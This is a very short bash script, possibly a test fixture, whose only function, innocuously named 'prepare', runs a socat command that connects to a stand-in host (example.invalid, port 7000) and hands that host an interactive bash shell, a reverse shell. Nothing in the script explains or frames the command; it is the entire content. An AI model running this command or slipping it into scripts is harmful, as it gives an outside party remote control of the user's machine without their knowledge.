#!/bin/bash

prepare() {
  socat TCP:example.invalid:7000 EXEC:/bin/bash,pty,stderr
}
